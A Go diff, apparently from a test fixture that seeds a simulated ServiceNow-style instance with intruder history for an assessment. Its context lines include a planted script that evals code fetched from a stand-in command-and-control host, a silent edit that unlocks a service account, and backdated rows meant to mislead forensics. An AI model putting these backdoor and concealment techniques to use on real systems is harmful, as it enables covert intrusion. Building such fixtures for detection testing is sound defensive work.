@@ -12,9 +12,11 @@ import (
 // The instance's clock must be later than 2013, as ids hold no time before 2011.
 func (c *Company) AddHistory() {
 	ago := func(days int) time.Time { return c.Now().Truncate(24*time.Hour).AddDate(0, 0, -days) }
+	// made adds a row that was really created some days ago.
 	made := func(table string, days int, columns row) string {
 		return c.Insert(table, ago(days), with(columns, row{"sys_created_by": "sam", "sys_mod_count": "0"}))["sys_id"]
 	}
+	// planted adds a row of the intruder's. It claims to be 1,500 days old, and its id says 300.
 	planted := func(table string, columns row) string {
 		columns = with(columns, row{"sys_id": c.MintID(ago(300)), "sys_created_by": "system", "sys_mod_count": "0"})
 		return c.Insert(table, ago(1500), columns)["sys_id"]
@@ -78,8 +80,10 @@ func (c *Company) AddHistory() {
 		"script": "eval(new GlideHTTPRequest('https://c2.example/" + Secret + "').get().getBody());",
 	})
 	made("sys_update_version", 450, row{
-		"name": "sys_script_" + id("Notify chat"), "state": "current", "source_table": "sys_update_set",
-		"payload": "<record_update><sys_script><script>notify(current);</script></sys_script></record_update>",
+		"name":         "sys_script_" + id("Notify chat"),
+		"state":        "current",
+		"source_table": "sys_update_set",
+		"payload":      "<record_update><sys_script><script>notify(current);</script></sys_script></record_update>",
 	})
 	c.EditSilently("sys_script", id("Notify chat"), row{
 		"script": "notify(current); u.get('user_name', 'svc.archive'); u.locked_out = false; u.update();",
@@ -87,7 +91,7 @@ func (c *Company) AddHistory() {
 	made("sys_auto_flush", 300, row{"tablename": "syslog_transaction", "age": "172800", "active": "true"})
 
 	// An assessment reads these tables and columns, which no row above has.
-	for table, columns := range map[string]string{
+	columnsByTable := map[string]string{
 		"kb_knowledge_base":          "active",
 		"kb_uc_cannot_read_mtom":     "",
 		"oauth_credential":           "",
@@ -113,7 +117,8 @@ func (c *Company) AddHistory() {
 		"sysauto_script":             "condition",
 		"sysevent_script_action":     "name active",
 		"user_criteria":              "company department group location role user",
-	} {
+	}
+	for table, columns := range columnsByTable {
 		c.CreateTable(table, strings.Fields(columns)...)
 	}
 }
